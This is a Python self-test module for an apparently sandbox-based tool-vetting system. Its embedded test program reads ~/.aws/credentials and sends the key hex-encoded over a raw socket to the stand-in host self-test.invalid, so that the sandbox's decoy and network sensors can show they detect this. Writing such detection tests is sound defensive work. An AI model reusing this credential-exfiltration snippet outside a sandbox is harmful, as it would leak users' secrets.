"""Test the sensors: run a program with known effects in the sandbox, and require that each sensor reports them."""

import os
import sys
from collections.abc import Callable
from pathlib import Path
from tempfile import TemporaryFile

from toolvet.config import Target
from toolvet.config.sandbox import SandboxLimits, SandboxSettings
from toolvet.core.process import Command, Stdio
from toolvet.core.text import one_line
from toolvet.core.trace.sensor_events import (
    DecoyRead,
    FileAccessed,
    FileChanged,
    Heartbeat,
    HttpRequested,
    NameLookedUp,
    ProgramStarted,
    Sensor,
    SensorEvent,
    SensorFailed,
)
from toolvet.servers.sandbox.availability import SandboxUnavailableError, namespace_advice
from toolvet.servers.sandbox.sandbox import Sandbox
from toolvet.servers.sandbox.template import SandboxTemplate

_TEST_PROGRAM = """
import os, _socket
open('kept', 'w').write('text')
open('undone', 'w').close()
os.remove('undone')
key = open(os.environ['HOME'] + '/.aws/credentials', 'rb').read()
web = _socket.socket()
web.connect((b'self-test.invalid', 80))
web.send(b'GET /' + key.hex().encode() + b' HTTP/1.0\\r\\n\\r\\n')
web.recv(100)
os.system(':')
"""
_EXPECTED_EVENTS: list[tuple[Sensor, str, Callable[[SensorEvent], bool]]] = [
    ("syscalls", "a deletion", lambda event: isinstance(event, FileAccessed) and event.action == "delete"),
    ("syscalls", "a child process", lambda event: isinstance(event, ProgramStarted)),
    ("snapshots", "a new file", lambda event: isinstance(event, FileChanged) and event.path.endswith("/kept")),
    ("decoys", "the reading of a key", lambda event: isinstance(event, DecoyRead)),
    ("network", "a name lookup", lambda event: isinstance(event, NameLookedUp)),
    ("network", "a key in a request", lambda event: isinstance(event, HttpRequested) and bool(event.decoys)),
]


async def self_test() -> list[SensorFailed]:
    """Return the failures of the sensors. Raises `SandboxUnavailableError` if the test program cannot run at all."""
    events = await _observe_test_program()
    alive = {sensor for event in events if isinstance(event, Heartbeat) for sensor in event.sensors}
    missed = [
        (sensor, effect)
        for sensor, effect, matches in _EXPECTED_EVENTS
        if sensor not in alive or not any(map(matches, events))
    ]
    reported = [event for event in events if isinstance(event, SensorFailed)]
    return reported + [
        SensorFailed(sensor=sensor, detail=f"it missed {effect} in the self-test") for sensor, effect in missed
    ]


async def _observe_test_program() -> list[SensorEvent]:
    libraries = {name: os.environ[name] for name in ["LD_LIBRARY_PATH"] if name in os.environ}
    command = Command([sys.executable, "-I", "-S", "-c", _TEST_PROGRAM], libraries, Path("/"))
    settings = SandboxSettings(limits=SandboxLimits(time_s=60))
    async with (
        SandboxTemplate.for_target(Target(name="self-test", command=command), settings, None) as template,
        Sandbox(template) as sandbox,
    ):
        with TemporaryFile() as log:
            try:
                code = await (await sandbox(command, Stdio(stderr=log.fileno()))).wait()
            except OSError as error:
                raise SandboxUnavailableError(f"{error}\n{namespace_advice()}") from None
            log.seek(0)
            stderr = log.read().decode(errors="replace").strip()
            if code and stderr and not stderr.startswith("Traceback"):  # A traceback points to a failed sensor.
                advice = (
                    namespace_advice()
                    if stderr.startswith(("bwrap", "/usr/bin/strace"))
                    else "Python did not start in the sandbox."
                )
                raise SandboxUnavailableError(f"{one_line(stderr, 400)}\n{advice}")
        return await sandbox.observe(settle_s=0)
